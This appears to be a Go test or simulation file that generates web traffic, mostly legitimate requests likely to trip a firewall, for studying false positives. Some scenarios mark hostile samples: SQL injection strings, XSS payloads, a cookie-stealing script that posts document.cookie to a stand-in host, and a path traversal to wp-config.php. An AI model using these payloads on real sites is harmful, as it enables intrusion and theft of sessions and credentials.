package traffic

import (
	"fmt"
	"net/http"
	"strings"
	"time"
)

// everydayKinds are false positives that an operator meets on ordinary sites.
var everydayKinds = []Kind{
	// An analytics script keeps the first referrer in a cookie, which goes with every later request.
	{"first-referrer-cookie", Legitimate, func(s *scene) {
		for _, c := range s.visitors(140) {
			visit := s.arrive(c)
			referrer := s.oneOf("www.google.com/", "www.google.com/", "www.bing.com/", "duckduckgo.com/", "t.co/"+s.token(10))
			value := fmt.Sprintf("fd=2025-09-%02d|||rf=https://%s", s.number(1, 28), referrer)
			visit.browse(1)
			for _, r := range visit.browse(s.number(1, 9)) {
				r.cookie("sbjs_current_add", value)
			}
		}
	}},
	// A framework joins a session cookie to its signature with two hyphens, in the account pages.
	{"signed-session-separator", Legitimate, func(s *scene) {
		for _, c := range s.visitors(45) {
			visit := s.arrive(c)
			visit.post("/account/session").answered(http.StatusFound)
			for range s.number(2, 7) {
				value := s.token(88) + "--" + s.token(16) + "--" + s.token(22)
				visit.get(s.oneOf("/account", "/account/orders", "/account/addresses", "/account/returns")).cookie("_account_session", value)
			}
		}
	}},
	// A random advertising cookie has two hyphens in a row for a few unlucky visitors.
	{"unlucky-ad-cookie", Legitimate, func(s *scene) {
		for _, c := range s.visitors(4) {
			value := "GCL.1757400000." + s.token(s.number(20, 50)) + "--" + s.token(30)
			for range s.number(1, 3) {
				for _, r := range s.arrive(c).browse(s.number(3, 14)) {
					r.cookie("_gcl_aw", value)
				}
			}
		}
	}},
	// An old shop plugin keeps the products to compare as a PHP object in a cookie.
	{"compare-list-object", Legitimate, func(s *scene) {
		for _, c := range s.visitors(17) {
			visit := s.arrive(c)
			visit.post("/compare/add")
			value := fmt.Sprintf(`O:8:"stdClass":1:{s:3:"ids";a:1:{i:0;i:%d;}}`, s.number(100, 9999))
			for _, r := range visit.browse(s.number(1, 6)) {
				r.cookie("compare_list", value)
			}
			visit.get("/compare").cookie("compare_list", value)
		}
	}},
	// Editors save articles with links and embedded videos, and the editor saves drafts by itself.
	{"article-drafts", Legitimate, func(s *scene) {
		for _, c := range s.strangers(5, "") {
			for range s.number(2, 6) {
				visit := s.arrive(c)
				path := fmt.Sprintf("/cms/articles/%d", s.number(4100, 4180))
				var text strings.Builder
				text.WriteString("<p>" + s.oneOf("Our autumn range is here.", "How to care for leather.", "Five walks for a wet weekend.") + "</p>")
				visit.get(path + "/edit")
				for range s.number(2, 8) {
					text.WriteString(s.oneOf(
						"<p>Read on for the details.</p>",
						`<p><a href="https://`+Domain+`/guides">See the guide</a></p>`,
						`<img src="https://cdn.example.net/`+s.token(8)+`.jpg" alt="">`,
						`<iframe width="560" src="https://www.youtube.com/embed/`+s.token(11)+`"></iframe>`,
					))
					visit.post(path+"/autosave").field("content", text.String())
				}
				visit.post(path).field("content", text.String()).answered(http.StatusFound)
			}
		}
	}},
	// One administrator pastes a tracking snippet into the site's settings, and tries several times.
	{"head-html-retries", Legitimate, func(s *scene) {
		visit := s.arrive(s.strangers(1, "")[0])
		visit.post("/manage/login").answered(http.StatusFound)
		visit.get("/manage/dashboard")
		for range 4 {
			visit.get("/manage/settings/design")
			visit.post("/manage/settings/design").field("head_html", `<script async src="https://www.googletagmanager.com/gtag/js?id=G-4F7K2M"></script>`).answered(http.StatusFound)
		}
		visit.browse(3)
	}},
	// A marketing team saves and previews whole HTML mails with placeholders.
	{"campaign-mail-preview", Legitimate, func(s *scene) {
		for _, c := range s.servers(2, browsers[0]) {
			for range s.number(2, 4) {
				visit := s.arrive(c)
				path := fmt.Sprintf("/mailer/campaigns/%d", s.number(200, 215))
				mail := `<!DOCTYPE html><meta charset="utf-8"><style>td{padding:8px}</style><p>Hello {{ first_name }}, ` +
					s.oneOf("the sale starts today", "new colours are in", "your points expire soon") + `</p><a href="https://` + Domain + `/sale">Shop</a>`
				visit.get(path)
				for range s.number(2, 7) {
					visit.post(path+s.oneOf("/preview", "/preview", "/save")).field("html", mail)
				}
			}
		}
	}},
	// Customers add photos to reviews, and the bytes of some happen to match a signature.
	{"review-photo-bytes", Legitimate, func(s *scene) {
		for _, c := range s.visitors(48) {
			visit := s.arrive(c)
			visit.get("/reviews/new")
			for range s.number(1, 4) {
				bytes := s.token(18) + s.oneOf("<?=", "<?xp", "'#", "$(k", ";ls ", " onq7=", "_", "_", "_", "_") + s.token(18)
				visit.post("/reviews/photos").field("photo", bytes).answered(http.StatusCreated)
			}
		}
	}},
	// Applicants upload PDF files, whose metadata is XML.
	{"applicant-pdf-metadata", Legitimate, func(s *scene) {
		for _, c := range s.strangers(22, "") {
			visit := s.arrive(c)
			job := fmt.Sprintf("/jobs/%d", s.number(31, 36))
			visit.get(job).host("careers." + Domain)
			file := `%PDF-1.7 <?xpacket begin="" id="W5M0MpCehiHzreSzNTczkc9d"?><x:xmpmeta xmlns:x="adobe:ns:meta/">`
			for range s.number(1, 3) {
				visit.post(job+"/apply").host("careers."+Domain).field("cv", file).inspectWith("parameter (cv)", file, xmlNamespace)
			}
		}
	}},
	// Customers attach log files to support tickets.
	{"ticket-log-attachments", Legitimate, func(s *scene) {
		for _, c := range s.strangers(9, "") {
			visit := s.arrive(c)
			path := fmt.Sprintf("/support/tickets/%d", s.number(52000, 52900))
			visit.get(path)
			file := s.oneOf(
				"ERROR java.lang.NullPointerException at com.example.Sync.run(Sync.java:88)",
				"WARN could not connect to http://localhost:8080/status",
				"/bin/sh: 1: ../bin/start: not found",
				"slow query: SELECT id, total FROM orders WHERE state = 2",
				"INFO reading /etc/hosts, then java.lang.IllegalStateException: closed",
			)
			for range s.number(1, 3) {
				visit.post(path+"/attachments").field("file", file).answered(http.StatusCreated)
			}
		}
	}},
	// Some strong passwords have a quote or a dollar sign, while one attacker tries injections in the user name.
	{"punctuated-passwords", Legitimate, func(s *scene) {
		for i, c := range s.visitors(90) {
			password := s.token(14)
			if i%12 == 0 {
				password = s.token(5) + s.oneOf("'#", "$(x", "';", "x--") + s.token(7)
			}
			for range s.number(1, 3) {
				visit := s.arrive(c)
				visit.get("/signin")
				visit.post("/signin").field("password", password).masked().answered(http.StatusFound)
				visit.browse(1)
			}
		}
		visit := s.arrive(s.strangers(1, "")[0])
		for _, name := range []string{"admin'--", "admin' or 1=1--", "' or '1'='1", "admin' #", "' union select 1,2--"} {
			visit.post("/signin").field("username", name).answered(http.StatusUnauthorized).hostile()
		}
	}},
	// An identity provider has browsers post an XML token back after sign-in.
	{"federation-token-post", Legitimate, func(s *scene) {
		for _, c := range s.strangers(70, "") {
			for range s.number(1, 4) {
				visit := s.arrive(c)
				token := `<t:RequestSecurityTokenResponse xmlns:t="http://schemas.xmlsoap.org/ws/2005/02/trust"><saml:Assertion AssertionID="_` + s.token(24) + `">`
				visit.get("/portal").answered(http.StatusFound)
				visit.post("/signin-wsfed").inspectWith("parameter (wresult)", token, xmlNamespace).answered(http.StatusFound)
				visit.get("/portal")
			}
		}
	}},
	// The random code in a password reset link now and then has two hyphens in a row.
	{"reset-code-hyphens", Legitimate, func(s *scene) {
		for i, c := range s.visitors(60) {
			visit := s.arrive(c)
			code := s.token(43)
			if i%15 == 0 {
				code = s.token(20) + "--" + s.token(21)
			}
			visit.post("/password/forgot")
			for range s.number(1, 3) {
				visit.get("/password/reset").query("code", code)
			}
		}
	}},
	// A command-line tool signs people in through the browser, with a loopback address to return to.
	{"cli-loopback-sign-in", Legitimate, func(s *scene) {
		for _, c := range s.strangers(26, "") {
			for range s.number(1, 3) {
				back := fmt.Sprintf("http://127.0.0.1:%d/callback", s.number(49152, 65535))
				visit := s.arrive(c)
				visit.get("/oauth2/authorize").query("client_id", "shop-cli").query("redirect_uri", back).query("state", s.token(22)).answered(http.StatusFound)
				visit.post("/oauth2/token").header("User-Agent", "shop-cli/2.8.1").field("redirect_uri", back)
			}
		}
	}},
	// The sign-in link carries the page to return to, and one attacker puts a script there.
	{"continue-after-sign-in", Legitimate, func(s *scene) {
		for _, c := range s.visitors(75) {
			visit := s.arrive(c)
			back := "https://" + Domain + s.page()
			visit.get("/customer/login").query("continue", back)
			if !s.oneIn(3) {
				visit.post("/customer/login").field("continue", back).answered(http.StatusFound)
			}
		}
		visit := s.arrive(s.strangers(1, "")[0])
		for _, back := range []string{"javascript:alert(document.cookie)", `"><script>alert(1)</script>`, `"><img src=x onerror=alert(1)>`} {
			visit.get("/customer/login").query("continue", back).hostile()
		}
	}},
	// An Android app sends crash reports with stack traces.
	{"android-stack-traces", Legitimate, func(s *scene) {
		for _, c := range s.strangers(110, "okhttp/4.12.0") {
			visit := s.arrive(c)
			visit.get("/v3/config").host("api." + Domain)
			trace := "java.lang." + s.oneOf("NullPointerException", "IllegalStateException", "OutOfMemoryError") +
				fmt.Sprintf(" at com.example.shop.CartFragment.bind(CartFragment.kt:%d)", s.number(40, 300))
			visit.post("/v3/crashes").host("api."+Domain).field("stacktrace", trace).answered(http.StatusAccepted)
			for range s.number(0, 4) {
				visit.get(s.oneOf("/v3/home", "/v3/cart", "/v3/offers")).host("api." + Domain)
			}
		}
	}},
	// A new release of an iPhone app, out for a day, calls a form's data JSON.
	{"app-release-wrong-type", Legitimate, func(s *scene) {
		for _, c := range s.strangers(200, "Shop/7.4.0 CFNetwork/3826.500.131 Darwin/24.5.0") {
			visit := s.arriveAt(c, s.momentInLast(26*time.Hour)).quickly()
			visit.get("/mobile/start")
			for range s.number(1, 3) {
				visit.post("/mobile/push-token").body("application/json", "token="+s.token(32)).violation("VIOL_JSON_MALFORMED", "request")
			}
			visit.get("/mobile/feed")
		}
	}},
	// An app sends the phone's own name in a header, and some names have letters outside ASCII.
	{"phone-name-header", Legitimate, func(s *scene) {
		for _, c := range s.strangers(13, "Dart/3.5 (dart:io)") {
			name := s.oneOf("Téléphone", "Büro-Handy", "iPad de la niña", "Mum’s phone")
			for range s.number(1, 4) {
				visit := s.arrive(c)
				for range s.number(3, 9) {
					path := s.oneOf("/app/me", "/app/points", "/app/coupons", "/app/stores", "/app/receipts")
					visit.get(path).header("X-Device-Name", name).violation("VIOL_HTTP_PROTOCOL", "header (x-device-name)")
				}
			}
		}
	}},
	// A payment provider's notices have the address of a receipt.
	{"receipt-link-notices", Legitimate, func(s *scene) {
		senders := s.servers(6, "PayGate/1.0 (+https://paygate.example/docs/webhooks)")
		for range 380 {
			notice := s.arrive(pick(s.random, senders...)).post("/hooks/paygate").header("PayGate-Signature", s.token(40))
			if !s.oneIn(3) {
				notice.field("receipt_url", "https://pay.example.net/receipts/"+s.token(24))
			}
		}
	}},
	// A code host reports pushes, and some commit messages read like commands.
	{"push-hook-messages", Legitimate, func(s *scene) {
		senders := s.servers(8, "GitHub-Hookshot/4c1f9e2")
		for range 120 {
			message := s.oneOf("Fix the basket total", "Update dependencies", "Add a test for refunds", "Tidy the footer")
			if s.oneIn(5) {
				message = s.oneOf("Drop the old coupons table", "Import helpers from ../shared", "Run the entry point with /bin/bash",
					"Defer the <script> in the footer", "Use $(pwd) in the build", "Select only paid orders from the view")
			}
			s.arrive(pick(s.random, senders...)).post("/ci/github-webhook/").header("X-GitHub-Event", "push").field("message", message)
		}
	}},
	// A mail service posts customers' replies, as HTML, to the help desk.
	{"replies-posted-as-html", Legitimate, func(s *scene) {
		senders := s.servers(4, "Go-http-client/2.0")
		for range 160 {
			mail := s.oneOf(
				`<div dir="ltr">Thanks, that worked.</div>`,
				`<html><head><meta charset="utf-8"><style>p{margin:0}</style></head><p>Where is my parcel?</p>`,
				`<!DOCTYPE html><p>Please cancel the order.</p><img src="https://mail.example.org/logo.png">`,
				`<p>See below.</p>-----Original Message-----<a href="https://`+Domain+`/orders">Your order</a>`,
			)
			s.arrive(pick(s.random, senders...)).post("/helpdesk/inbound").field("body-html", mail+s.token(6))
		}
	}},
	// An uptime service asks for a health page from three regions, every half hour.
	{"regional-health-probe", Legitimate, func(s *scene) {
		for _, c := range s.strangers(3, "Mozilla/5.0+(compatible; UptimeRobot/2.0; http://www.uptimerobot.com/)") {
			for _, when := range s.every(30 * time.Minute) {
				check := s.arriveAt(c, when).quickly().get("/actuator/health")
				if s.oneIn(150) {
					check.answered(http.StatusServiceUnavailable)
				}
			}
		}
	}},
	// One agent reads the web server's status page every ten minutes.
	{"status-page-collector", Legitimate, func(s *scene) {
		agent := s.servers(1, "Datadog Agent/7.58.2")[0]
		for _, when := range s.every(10 * time.Minute) {
			s.arriveAt(agent, when).quickly().get("/server-status").query("auto", "")
		}
	}},
	// Desktop clients keep folders in step over WebDAV.
	{"desktop-folder-sync", Legitimate, func(s *scene) {
		for i, c := range s.strangers(11, "Mozilla/5.0 (Windows) mirall/3.14.1 (Nextcloud)") {
			home := fmt.Sprintf("/remote.php/dav/files/u%d/", 100+i)
			for range s.number(4, 12) {
				visit := s.arrive(c).quickly()
				visit.get("/status.php").host("files." + Domain)
				for range s.number(2, 7) {
					folder := home + s.oneOf("", "Documents/", "Photos/", "Shared/Budget/")
					visit.send("PROPFIND", folder).host("files."+Domain).violation("VIOL_METHOD", "request").answered(http.StatusMultiStatus)
				}
				if s.oneIn(4) {
					visit.send("MKCOL", home+s.token(6)).host("files."+Domain).violation("VIOL_METHOD", "request").answered(http.StatusCreated)
				}
			}
		}
	}},
	// Word asks whether a linked document can be edited in place, which the origin refuses.
	{"word-link-discovery", Legitimate, func(s *scene) {
		for _, c := range s.visitors(14) {
			visit := s.arrive(c).quickly()
			visit.get("/downloads/" + s.oneOf("returns-form", "price-list", "trade-terms") + ".docx")
			for range s.number(1, 3) {
				visit.send("PROPFIND", "/downloads/").header("User-Agent", "Microsoft-WebDAV-MiniRedir/10.0.22631").violation("VIOL_METHOD", "request").answered(http.StatusMethodNotAllowed)
			}
		}
	}},
	// Shoppers search for sizes in inches and for drop-leaf tables, while one attacker injects SQL in the same box.
	{"furniture-search-terms", Legitimate, func(s *scene) {
		for _, c := range s.visitors(120) {
			visit := s.arrive(c)
			terms := s.oneOf("oak shelf", "desk lamp", "sofa bed", "wool rug")
			if s.oneIn(6) {
				terms = s.oneOf("drop leaf table", "small drop leaf table oak", `stand for 55" or 65" tv`, `stool 24" and up`, "kids' and baby chairs")
			}
			visit.get("/find").query("q", terms)
			visit.browse(s.number(0, 3))
		}
		visit := s.arrive(s.strangers(1, "")[0]).quickly()
		for columns := range 9 {
			visit.get("/find").query("q", fmt.Sprintf("lamp' union select %d,table_name from information_schema.tables--", columns)).hostile()
		}
	}},
	// Readers search the developer documentation with error messages and code, once for each pause in typing.
	{"docs-search-as-you-type", Legitimate, func(s *scene) {
		for _, c := range s.strangers(19, "") {
			visit := s.arrive(c)
			terms := s.oneOf("<script> tag for checkout widget", "java.lang.NoClassDefFoundError sdk", "{{ order.total }} is empty", "webhook to http://localhost fails", "<iframe> height on mobile")
			visit.get("/guides/start").host("docs." + Domain)
			visit.quickly()
			for typed := s.number(4, 8); typed < len(terms); typed += s.number(3, 6) {
				visit.get("/suggest").host("docs."+Domain).query("term", terms[:typed])
			}
			visit.get("/results").host("docs."+Domain).query("term", terms)
		}
	}},
	// A few messages in the contact form are plain English that reads like SQL or a command.
	{"contact-form-prose", Legitimate, func(s *scene) {
		for i, c := range s.visitors(55) {
			visit := s.arrive(c)
			message := "When will my order arrive?"
			if i%5 == 0 {
				message = s.oneOf("I cannot select my country from the list.", "It came late--again. Can I get the postage back?",
					"Please confirm the delivery date & time.", `It says "pending" and nothing happens.`, "Which card do I insert into the camera?")
			}
			visit.get("/contact-us")
			visit.post("/contact-us").field("message", message).answered(http.StatusFound)
		}
	}},
	// Two customers cannot check out because of how their addresses are written, and each tries again.
	{"awkward-address-lines", Legitimate, func(s *scene) {
		for i, c := range s.visitors(2) {
			visit := s.arrive(c)
			visit.browse(4)
			visit.get("/checkout/address")
			for range s.number(2, 5) {
				visit.post("/checkout/address").field("line2", []string{"Block 'C' #12", "Flat 4; top floor"}[i])
			}
		}
	}},
	// Members of a forum post commands and code, and one stranger posts a script that steals cookies.
	{"forum-code-answers", Legitimate, func(s *scene) {
		for _, c := range s.visitors(32) {
			for range s.number(1, 3) {
				visit := s.arrive(c)
				topic := fmt.Sprintf("/community/t/%d", s.number(900, 990))
				visit.get(topic)
				visit.post(topic+"/reply").field("raw", s.oneOf("Try `sudo systemctl restart hub` first.", "Add the hub to /etc/hosts and it works.",
					"My script starts with #!/bin/bash and runs cd ../data", "Use {{ states.sensor.door }} in the template.",
					"I ran SELECT name FROM devices and it is empty.", "Same here, since the update.", "Thanks, that solved it."))
			}
		}
		visit := s.arrive(s.strangers(1, "")[0])
		for _, text := range []string{`<script>fetch("//collect.example/?"+document.cookie)</script>`, `<img src=x onerror=eval(name)>`} {
			visit.post("/community/t/955/reply").field("raw", text).hostile()
		}
	}},
	// A reporting tool filters an OData feed every two hours.
	{"odata-report-refresh", Legitimate, func(s *scene) {
		gateways := s.servers(2, "Microsoft.Data.Mashup (https://go.microsoft.com/fwlink/?LinkID=304225)")
		for _, when := range s.every(2 * time.Hour) {
			visit := s.arriveAt(pick(s.random, gateways...), when).quickly()
			visit.get("/odata/$metadata")
			for _, set := range []string{"Orders", "Returns", "Invoices"} {
				visit.get("/odata/"+set).query("$filter", "Region eq 'EU' and Changed gt "+when.Format(time.DateOnly))
			}
		}
	}},
	// Analysts run SQL in a dashboard tool, and some of their queries have mistakes.
	{"analyst-query-editor", Legitimate, func(s *scene) {
		for _, c := range s.strangers(6, "") {
			for range s.number(2, 6) {
				visit := s.arrive(c)
				visit.get("/question").host("bi." + Domain)
				for range s.number(3, 14) {
					query := s.oneOf("select count(*) from orders", "select sku from stock where site = 'north' and units < 5",
						"select id from web_orders union all select id from till_orders", "select table_name from information_schema.tables",
						"select sum(total) from orders where 1=1 and paid")
					run := visit.post("/api/dataset").host("bi."+Domain).field("query", fmt.Sprintf("%s limit %d", query, 10*s.number(1, 20)))
					if s.oneIn(7) {
						run.answered(http.StatusBadRequest)
					}
				}
			}
		}
	}},
	// A supplier's system posts its stock as SOAP with CDATA, in one batch each night.
	{"nightly-stock-soap", Legitimate, func(s *scene) {
		supplier := s.servers(1, "Apache-HttpClient/4.5.14 (Java/17.0.9)")[0]
		for _, when := range s.every(24 * time.Hour) {
			visit := s.arriveAt(supplier, when).quickly()
			for range s.number(60, 110) {
				text := fmt.Sprintf(`<soap:Envelope xmlns:soap="http://schemas.xmlsoap.org/soap/envelope/"><sku>%d</sku><name><![CDATA[Nuts & bolts]]></name></soap:Envelope>`, s.number(10000, 99999))
				visit.post("/services/StockService").body("text/xml", text).inspectWith("body", text, xmlNamespace)
			}
		}
	}},
	// The product list sends its filters as JSON with operators.
	{"listing-filter-operators", Legitimate, func(s *scene) {
		for _, c := range s.visitors(85) {
			visit := s.arrive(c)
			visit.browse(1)
			for range s.number(1, 6) {
				where := s.oneOf(fmt.Sprintf(`{"price":{"$lte":%d}}`, 10*s.number(2, 30)), `{"size":{"$in":["M","L"]}}`, `{"inStock":true}`)
				visit.get("/api/products").query("where", where).inspectWith("parameter (where)", "where="+where, noSQLOperator)
			}
		}
	}},
	// Developers' tools and a build job read the GraphQL schema.
	{"schema-download-tools", Legitimate, func(s *scene) {
		const query = "query IntrospectionQuery { __schema { queryType { name } types { name kind } } }"
		for _, c := range append(s.strangers(4, "PostmanRuntime/7.43.0"), s.strangers(15, "node")...) {
			visit := s.arrive(c)
			visit.post("/graphql").field("query", query)
			if c.template.UserAgent != "node" {
				for range s.number(2, 10) {
					visit.post("/graphql").field("query", "{ products(first: 5) { name } }")
				}
			}
		}
	}},
	// Pages load pictures through a resizer that takes their address, for visitors and for a search engine.
	{"picture-resizer-source", Legitimate, func(s *scene) {
		for _, c := range append(s.visitors(130), s.servers(3, googlebot)...) {
			visit := s.arrive(c).quickly()
			visit.browse(1)
			for range s.number(2, 10) {
				source := fmt.Sprintf("https://media.example.net/products/%d.jpg", s.number(1, 400))
				visit.get("/_next/image").query("url", source).query("w", s.oneOf("384", "640", "1080")).query("q", "75")
			}
		}
	}},
	// Browsers report what the content security policy stopped.
	{"policy-report-samples", Legitimate, func(s *scene) {
		for _, c := range s.visitors(40) {
			visit := s.arrive(c).quickly()
			sample := s.oneOf("eval(atob(config))", "window.onload = function () {", "var c = document.cookie.split(", "(function (w, d) {")
			for range s.number(1, 6) {
				page := s.page()
				visit.get(page)
				visit.post("/csp-reports").body("application/csp-report", `{"csp-report":{"document-uri":"https://`+Domain+page+`","script-sample":"`+sample+`"}}`).answered(http.StatusNoContent)
			}
		}
	}},
	// One day's newsletter has links in which a placeholder was never filled in.
	{"unfilled-newsletter-link", Legitimate, func(s *scene) {
		sent := s.burstStart(12 * time.Hour)
		for _, c := range s.strangers(170, "") {
			delay := time.Duration(s.number(1, 26)*s.number(1, 26)) * time.Minute
			visit := s.arriveAt(c, sent.Add(delay))
			visit.get(s.oneOf("/sale", "/sale", "/new-in", "/")).query("utm_source", "newsletter").query("utm_campaign", "{{campaign.name}}")
			visit.browse(s.number(0, 3))
		}
	}},
	// Visitors from a partner's link send a referrer with another address inside it.
	{"partner-redirect-referrer", Legitimate, func(s *scene) {
		for _, c := range s.strangers(58, "") {
			visit := s.arrive(c)
			page := s.page()
			visit.get(page).header("Referer", fmt.Sprintf("https://deals.example.org/out?id=%d&to=https://%s%s", s.number(100, 140), Domain, page))
			visit.browse(s.number(0, 4))
		}
	}},
	// A blog's theme calls a script under wp-admin for every reader, while a few bots look for the blog's settings.
	{"theme-ajax-endpoint", Legitimate, func(s *scene) {
		for _, c := range s.visitors(150) {
			visit := s.arrive(c)
			for range s.number(1, 3) {
				visit.browse(1)
				visit.post("/wp-admin/admin-ajax.php").field("action", s.oneOf("count_view", "load_more"))
			}
		}
		for _, c := range s.strangers(4, "") {
			s.arrive(c).get("/wp-admin/admin-ajax.php").query("action", "revslider_show_image").query("img", "../wp-config.php").answered(http.StatusBadRequest).hostile()
		}
	}},
	// Customers download the sample SQL files that a manual links to.
	{"manual-sample-files", Legitimate, func(s *scene) {
		for _, c := range append(s.strangers(21, ""), s.strangers(6, "Wget/1.21.4")...) {
			visit := s.arrive(c)
			if c.template.Bot.Class == "" {
				visit.get("/manual/install")
			}
			for range s.number(1, 2) {
				visit.get("/manual/files/" + s.oneOf("schema-postgres.sql", "schema-mysql.sql", "upgrade-4.2.sql"))
			}
		}
	}},
	// An administrator walks through folders and edits a theme in the browser's file manager.
	{"theme-file-manager", Legitimate, func(s *scene) {
		administrator := s.visitors(1)[0]
		for range 3 {
			visit := s.arrive(administrator)
			visit.get("/panel/files")
			for range s.number(3, 7) {
				visit.get("/panel/files/list").query("dir", s.oneOf("themes/main", "themes/main/../", "themes/main/parts/../", "uploads"))
				if s.oneIn(2) {
					visit.post("/panel/files/save").field("source", `<?php get_header(); ?><script src="../js/menu.js"></script><h1>`+s.oneOf("Offers", "News")+"</h1>")
				}
			}
		}
	}},
}
